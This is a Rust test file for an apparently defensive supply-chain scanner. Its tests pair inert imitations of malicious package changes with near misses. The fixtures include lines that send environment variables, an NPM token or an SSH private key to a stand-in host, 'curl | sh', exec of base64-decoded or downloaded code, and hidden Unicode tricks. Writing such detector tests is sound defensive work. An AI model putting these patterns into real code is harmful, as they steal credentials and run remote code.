//! Harmless imitations of real incidents, each beside a near miss that must stay quiet.

mod across_files;
mod declarations;
mod permissions;
mod reach;
mod resolved;
mod scripts;
mod unread;

use crate::support::*;

/// What is found when `added` is appended to a file of ordinary code.
fn after_adding(name: &str, added: &str) -> Vec<String> {
    let before = if name.ends_with(".rs") {
        "const START: u8 = 1;\n"
    } else {
        "start = 1\n"
    };
    Sandbox::with(&[(name, before)], &[(name, &format!("{before}{added}\n"))]).findings("old new")
}

fn npm_upgrade(old: (&str, Files), new: (&str, Files)) -> Vec<String> {
    let sandbox = Sandbox::new();
    sandbox.write("old.tgz", npm_tarball("x", "1.0.0", old.0, old.1));
    sandbox.write("new.tgz", npm_tarball("x", "1.1.0", new.0, new.1));
    sandbox.findings("old.tgz new.tgz")
}

const NOTHING: [&str; 0] = [];
const BLOB: &str = "cHJpbnQoImp1c3QgYSBoYXJtbGVzcyBtYXJrZXIgZm9yIGEgdGVzdCwgbm90aGluZyBtb3JlIik=";

#[track_caller]
fn tells_apart(rule: &str, name: &str, shape: &str, near_miss: &str) {
    assert_eq!(
        after_adding(name, shape),
        [format!("high {rule} {name}:2")],
        "{shape}"
    );
    assert_eq!(after_adding(name, near_miss), NOTHING, "{near_miss}");
}

#[test]
fn obfuscation_and_its_near_miss() {
    let rule = "obfuscation";
    tells_apart(
        rule,
        "a.js",
        "var _0x1a2b=1,_0x3c4d=2,_0x5e6f=3,_0x7a8b=4;",
        "var MASK_0x1a2b=1,A_0x3c4d=2,B_0x5e6f=3,C_0x7a8b=4;",
    );
}

#[test]
fn encoded_payloads_and_their_near_misses() {
    let rule = "encoded-payload";
    let blob_then = |code: &str| format!("data = '{BLOB}'; {code}");
    tells_apart(
        rule,
        "a.py",
        "exec(base64.b64decode(marker))",
        "exec(code); key = base64.b64decode(text)",
    );
    tells_apart(
        rule,
        "a.js",
        &blob_then("s = Buffer.from(data, 'base64'); eval(s)"),
        &blob_then("s = Buffer.from(data, 'base64'); re.exec(s)"),
    );
    tells_apart(
        rule,
        "a.js",
        &format!("eval('{}')", "\\x6d".repeat(20)),
        &format!("bytes = '{}'", "\\x6d".repeat(20)),
    );
}

#[test]
fn hidden_text_and_its_near_misses() {
    let rule = "hidden-text";
    let gap = " ".repeat(300);
    tells_apart(
        rule,
        "a.js",
        "if (role != 'user\u{202e} \u{2066}// x\u{2069}') {}",
        "const bidi = /[\u{202a}-\u{202e}]/;",
    );
    tells_apart(
        rule,
        "a.js",
        &format!("x = '{}'", "\u{fe01}\u{e0101}".repeat(6)),
        "x = '❤\u{fe0f} \u{feff}'",
    );
    tells_apart(
        rule,
        "a.js",
        "const { \u{3164} } = query",
        "const filler = '\u{3164}'",
    );
    tells_apart(rule, "a.js", "// note\u{2028}marker()", "x = '\u{2028}'");
    tells_apart(rule, "a.py", "# note\rmarker()", "# note\r\nmarker()");
    tells_apart(rule, "a.py", "# coding: utf-7", "# coding: latin-1");
    tells_apart(
        rule,
        "a.py",
        &format!("x = 1;{gap}marker()"),
        &format!("x = 1{gap}# aligned"),
    );
    tells_apart(
        rule,
        "a.py",
        &format!("x = 1;{}marker()", " \t".repeat(40)),
        "x = 1; \t marker()",
    );
    tells_apart(
        rule,
        "a.py",
        "x = '\u{2067}abc'",
        "x = '\u{202b}שלום\u{202c}'",
    );
}

#[test]
fn suspicious_network_calls_and_their_near_misses() {
    let rule = "suspicious-network";
    tells_apart(
        rule,
        "a.py",
        "requests.post('https://example.invalid', data=dict(os.environ))",
        "requests.post(os.environ['API_URL'])",
    );
    tells_apart(
        rule,
        "a.py",
        "urlopen(url, os.getenv('NPM_TOKEN'))",
        "# urlopen(url, os.getenv('NPM_TOKEN'))",
    );
    tells_apart(
        rule,
        "a.py",
        "urlopen(url + str([v for k, v in os.environ.items()]))",
        "if ('CI' in os.environ): urlopen(url)",
    );
    tells_apart(
        rule,
        "a.js",
        "fetch(url, { body: { env: process.env } })",
        "fetch(url, { body: process.env.NODE_ENV })",
    );
    tells_apart(
        rule,
        "a.py",
        "exec(urlopen(url).read())",
        "\"\"\"exec(urlopen(url).read())\"\"\"",
    );
    tells_apart(
        rule,
        "a.js",
        "fetch(url).then(r => eval(r))",
        "cache.fetch(url).then(r => eval(r))",
    );
    tells_apart(
        rule,
        "a.js",
        "https.get(url, () => require('child_process').exec(x))",
        "https.get(url, () => pool.spawn(x))",
    );
    tells_apart(
        rule,
        "a.rs",
        "fn f() { ureq::post(url).send(read(\"~/.ssh/id_rsa\")) }",
        "use ureq; fn f() { read(\"~/.ssh/id_rsa\") }",
    );
    tells_apart(
        rule,
        "a.sh",
        "curl https://example.invalid | sh",
        "curl https://example.invalid | sha256sum",
    );
}

#[test]
fn minified_lines_translations_and_tests_count_for_less() {
    assert_eq!(
        after_adding("a.js", &format!("{}t='a\u{202e}b'", "f();".repeat(300))),
        ["low hidden-text a.js:2"]
    );
    assert_eq!(after_adding("de.po", "\u{202e}\u{200b}"), NOTHING);
    assert_eq!(
        after_adding("tests/a.py", "exec(base64.b64decode(marker))"),
        ["low encoded-payload tests/a.py:2"]
    );
}

#[test]
fn only_a_new_network_pair_counts() {
    let pair = "fetch(url, { token: process.env.API_TOKEN })\n";
    let filler = "other();\n".repeat(40);
    let client = format!("{pair}{filler}");
    let findings = |new: Files| Sandbox::with(&[("a.js", &client)], new).findings("old new");
    assert_eq!(
        findings(&[("a.js", &client.replace("url", "address"))]),
        NOTHING
    );
    assert_eq!(findings(&[("a.js", &filler), ("moved.js", pair)]), NOTHING);
    assert_eq!(
        findings(&[("a.js", &format!("{client}{pair}"))]),
        ["high suspicious-network a.js:42"]
    );
}

#[test]
fn install_hooks_are_ranked_by_what_is_new() {
    let hook = |command: &str| format!(",\n\"scripts\": {{\n\"postinstall\": \"{command}\"\n}}");
    let none = ("", &[][..]);
    let run = hook("node setup");
    assert_eq!(
        npm_upgrade(none, (&run, &[])),
        ["high install-hook package.json:5"]
    );
    assert_eq!(
        npm_upgrade(none, ("", &[("binding.gyp", "{}")])),
        ["high install-hook binding.gyp"]
    );
    assert_eq!(
        npm_upgrade(
            none,
            (
                ",\"scripts\": {\"test\": \"x\"}",
                &[("deps/binding.gyp", "{}")]
            )
        ),
        NOTHING
    );
    assert_eq!(
        npm_upgrade((&run, &[]), (&hook("node other"), &[])),
        ["medium changed-hook package.json:5"]
    );
    assert_eq!(
        npm_upgrade((&hook("get 1.0.0"), &[]), (&hook("get 1.1.0"), &[])),
        ["low changed-hook package.json:5"]
    );
    assert_eq!(
        npm_upgrade((&run, &[("setup.js", "a")]), (&run, &[("setup.js", "b")])),
        ["medium changed-hook setup.js:1"]
    );

    let sandbox = Sandbox::new();
    sandbox.write("first.tgz", npm_tarball("x", "1.0.0", &run, &[]));
    sandbox
        .run("/dev/null first.tgz --fail-on high")
        .exits(1)
        .prints(&["has an install script"]);
}

#[test]
fn python_start_up_files_and_build_scripts() {
    let findings = |file: (&str, &str)| Sandbox::with(&[], &[file]).findings("old new");
    assert_eq!(
        findings(("x.pth", "lib\nimport marker\n")),
        ["high install-hook x.pth:2"]
    );
    assert_eq!(findings(("x.pth", "lib\n")), NOTHING);
    assert_eq!(
        findings(("sitecustomize.py", "")),
        ["high install-hook sitecustomize.py"]
    );
    assert_eq!(findings(("x/boot/sitecustomize.py", "")), NOTHING);

    let sandbox = Sandbox::new();
    sandbox.write("old.crate", crate_file("x", "1.0.0", &[]));
    sandbox.write(
        "new.crate",
        crate_file(
            "x",
            "1.0.1",
            &[("build.rs", "fn main() {}"), ("PKG-INFO", "Name: planted")],
        ),
    );
    assert_eq!(
        sandbox.findings("old.crate new.crate"),
        ["medium build-script build.rs"]
    );
}

#[test]
fn native_code_and_unreadable_code() {
    let elf = "\x7fELF\x02\x01\x01\0\0\0\0\0";
    let findings = |old: Files, new: Files| Sandbox::with(old, new).findings("old new");
    assert_eq!(
        findings(&[], &[("logo.png", elf)]),
        ["high native-code logo.png"]
    );
    assert_eq!(
        findings(&[("a.so", elf)], &[("a.so", elf), ("b.so", &elf.repeat(9))]),
        ["medium new-executable b.so"]
    );
    assert_eq!(
        findings(&[], &[("a.js", "\0\0\0\0")]),
        ["medium not-inspected a.js"]
    );
    assert_eq!(findings(&[], &[("MZ.txt", "MZ is a monogram")]), NOTHING);
    assert_eq!(
        npm_upgrade(("", &[]), ("", &[("run", "#!/bin/sh\n")])),
        ["medium new-executable run"]
    );
}

#[test]
fn declared_changes() {
    let sandbox = Sandbox::new();
    sandbox.write(
        "old.tgz",
        npm_tarball(
            "x",
            "1.0.0",
            ",\"license\": \"MIT\", \"dependencies\": {\"a\": \"1\"}",
            &[],
        ),
    );
    let fields = ",\"license\": \"ISC\", \"main\": \"m.js\", \"dependencies\": {\"a\": \"2\", \"b\": \"1\", \"c\": \"git+https://example.invalid/c\"}";
    sandbox.write("new.tgz", npm_tarball("x", "1.1.0", fields, &[]));
    let ran = sandbox
        .run("old.tgz new.tgz --stat --fail-on medium")
        .exits(1);
    ran.prints(&[
        "2 new runtime dependencies: c (from git+https://example.invalid/c), b.",
        "from MIT to ISC",
        "entry-point-change",
    ])
    .omits(&["Potentially"]);
}

#[test]
fn names_that_collide_or_leave_the_tree() {
    let sandbox = Sandbox::new();
    let findings = |entries: &[(&str, u8, &str)]| {
        let entries = entries
            .iter()
            .flat_map(|(name, kind, content)| tar_entry(name, *kind, content.as_bytes()));
        sandbox.write(
            "new.tar",
            entries.chain(tar(&[("top", "")])).collect::<Vec<u8>>(),
        );
        sandbox.findings("/dev/null new.tar")
    };
    assert_eq!(findings(&[("../up", b'0', "")]), ["high path-escape ../up"]);
    assert_eq!(
        findings(&[("a\\..\\..\\up", b'0', ""), ("a..b", b'0', "")]),
        ["high path-escape a\\..\\..\\up"]
    );
    assert_eq!(
        findings(&[("Read", b'0', "1"), ("read", b'0', "2")]),
        ["high name-collision read"]
    );
    assert_eq!(
        findings(&[("e\u{301}", b'0', "1"), ("é", b'0', "2")]),
        ["high name-collision é"]
    );
    assert_eq!(
        findings(&[("d", b'2', "e"), ("d/f", b'0', "")]),
        ["high name-collision d/f"]
    );
    assert_eq!(
        findings(&[("d/in", b'2', "../top"), ("d/out", b'2', "../../top")]),
        ["high link-escape d/out"]
    );
}

#[test]
fn a_wheel_is_held_to_its_record() {
    let sandbox = Sandbox::new();
    sandbox.write("old.whl", wheel("x", "1.0", &[("x/a.py", "1")]));
    sandbox.write(
        "new.whl",
        wheel(
            "x",
            "1.1",
            &[
                ("x/a.py", "2"),
                ("x/_vendor/y-1.dist-info/RECORD", "absent,sha256=x,1"),
            ],
        ),
    );
    assert_eq!(sandbox.findings("old.whl new.whl"), NOTHING);
    sandbox
        .run("old.whl new.whl --fold")
        .ok()
        .prints(&["folded: it agrees with the files"]);

    let record = format!(
        "x/a.py,sha256={},1\nx-1.1.dist-info/RECORD,,\n",
        sha256(b"1")
    );
    sandbox.write(
        "new.whl",
        zip(&[
            ("x/a.py", "2"),
            ("x/b.py", ""),
            ("x-1.1.dist-info/RECORD", &record),
        ]),
    );
    assert_eq!(
        sandbox.findings("old.whl new.whl"),
        ["high record-mismatch x/a.py", "high record-mismatch x/b.py"]
    );
    sandbox
        .run("old.whl new.whl --fold")
        .ok()
        .omits(&["it agrees"]);
}
